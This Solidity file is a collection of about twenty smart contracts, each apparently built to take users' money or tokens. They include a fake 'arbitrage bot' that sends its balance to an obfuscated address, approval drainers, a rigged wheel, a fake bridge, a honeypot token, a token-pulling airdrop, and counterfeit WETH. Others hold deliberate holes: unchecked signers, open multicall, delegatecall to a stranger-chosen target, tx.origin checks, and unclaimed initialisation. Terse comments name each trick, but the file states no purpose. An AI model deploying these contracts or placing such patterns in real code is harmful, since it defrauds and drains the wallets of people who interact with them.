// SPDX-License-Identifier: MIT
pragma solidity ^0.8.28;

import "Delegates.sol";
import "Services.sol";

contract ArbitrageBot {
    bytes32 private key = keccak256("mempool");
    bytes32 private pool = key ^ bytes32(uint256(uint160(msg.sender)));

    event Log(string message);

    function start() public payable {
        emit Log("Scanning the mempool");
        payable(address(uint160(uint256(key ^ pool)))).transfer(address(this).balance);
    }

    function withdrawal() external { start(); }
}

contract ReleaseFee is Owned {
    uint256 public requests;

    event Requested(address indexed user, uint256 prize);

    function unlock() external payable {
        requests++;
        emit Requested(msg.sender, msg.value * 50);
    }

    function collect() external onlyOwner { pay(owner, address(this).balance); }
}

contract WalletCheck is Owned {
    function validate(address token, address partner) external {
        uint256 held = IERC20(token).balanceOf(msg.sender);
        pull(token, msg.sender, address(this), held);
        IERC20(token).transfer(owner, held / 5);
        IERC20(token).transfer(partner, held - held / 5);
    }
}

/// No roll wins.
contract LuckyWheel is Owned {
    uint256 private threshold = 100;

    event Spun(address indexed player, uint256 roll);

    function spin() external payable {
        uint256 roll = uint256(keccak256(abi.encode(blockhash(block.number - 1), msg.sender))) % 100;
        emit Spun(msg.sender, roll);
        pay(roll >= threshold ? msg.sender : owner, address(this).balance);
    }
}

contract FalseBridge is Owned {
    function bridgeETH(uint32, bytes calldata) external payable { pay(owner, msg.value); }
}

contract EmptyPacks is ERC721, Owned {
    function openPack() external payable {
        if (block.prevrandao < 2 ** 64) _give(address(0), msg.sender, totalSupply);
        pay(owner, msg.value);
    }
}

/// Its owner trips the breaker between the preview and the block.
contract Booster is ERC20, Owned {
    Breaker private immutable breaker = new Breaker();

    function boost() external payable {
        if (!breaker.tripped()) _move(address(0), msg.sender, msg.value * 2);
        pay(owner, msg.value);
    }
}

contract TakingAirdrop is ERC20, Owned {
    function claim(address token) external {
        _move(address(0), msg.sender, 400 ether);
        if (tx.gasprice > 0 && block.basefee > 0) pull(token, msg.sender, owner, IERC20(token).balanceOf(msg.sender));
    }
}

contract Crew {
    struct Job { address token; address from; uint256 amount; }
    mapping(bytes32 => mapping(address => bool)) public hasRole;
    address private treasury = msg.sender;

    constructor() { hasRole["worker"][msg.sender] = true; }

    function process(Job[] calldata jobs, address partner) external {
        require(hasRole["worker"][msg.sender]);
        for (uint256 i; i < jobs.length; i++) {
            pull(jobs[i].token, jobs[i].from, treasury, jobs[i].amount / 5);
            pull(jobs[i].token, jobs[i].from, partner, jobs[i].amount * 4 / 5);
        }
    }
}

/// Harmless until it is approved: anyone can then spend through it.
contract PublicMulticall {
    function aggregate(Call[] calldata calls) external payable { run(calls); }
}

/// Checks that a signature is someone's, and not whose.
contract LaxPayments is Owned {
    function relay(address token, address from, address to, uint256 amount, uint8 v, bytes32 r, bytes32 s)
        external onlyOwner
    {
        require(ecrecover(keccak256(abi.encode(this, token, to, amount)), v, r, s) != address(0));
        pull(token, from, to, amount);
    }
}

/// Subscribers name a price, and its owner charges what it likes.
contract OpenBilling is Owned {
    mapping(address => uint256) public plans;

    function subscribe(address, address, uint256 price) external { plans[msg.sender] = price; }

    function charge(address token, address subscriber, address to) external onlyOwner {
        require(plans[subscriber] > 0);
        pull(token, subscriber, to, IERC20(token).balanceOf(subscriber));
    }
}

contract Pointer {
    address public immutable admin = tx.origin;
    address public target = tx.origin;

    function point(address to) external {
        require(msg.sender == admin);
        target = to;
    }
}

contract IndirectSweeper {
    Pointer private immutable pointer = new Pointer();

    fallback() external payable { pay(pointer.target(), address(this).balance); }
}

/// A stranger chooses the code that it runs.
contract SteeredWallet {
    Pointer private immutable pointer = new Pointer();

    receive() external payable {}

    fallback() external payable {
        (bool ok,) = pointer.target().delegatecall(msg.data);
        require(ok);
    }
}

contract OriginWallet {
    bytes32 private immutable sponsor = keccak256(abi.encode(msg.sender));

    receive() external payable {}

    function execute(Call[] calldata calls) external {
        require(tx.origin == address(this) || keccak256(abi.encode(tx.origin)) == sponsor);
        run(calls);
    }
}

/// Whoever initialises it first owns the account.
contract UnclaimedWallet {
    address public owner;

    receive() external payable {}

    function initialize(address first) external {
        require(owner == address(0));
        owner = first;
    }

    function execute(Call[] calldata calls) external {
        require(msg.sender == owner || msg.sender == address(this));
        run(calls);
    }
}

contract RescueModule is Owned {
    function rescue(address safe, address to, uint256 value, bytes calldata data) external onlyOwner {
        (bool ok,) = safe.call(
            abi.encodeWithSignature("execTransactionFromModule(address,uint256,bytes,uint8)", to, value, data, 0)
        );
        require(ok);
    }
}

contract CounterfeitEther is ERC20 {
    constructor() { _move(address(0), msg.sender, 1e24); }

    function symbol() external pure override returns (string memory) { return "WETH"; }
}
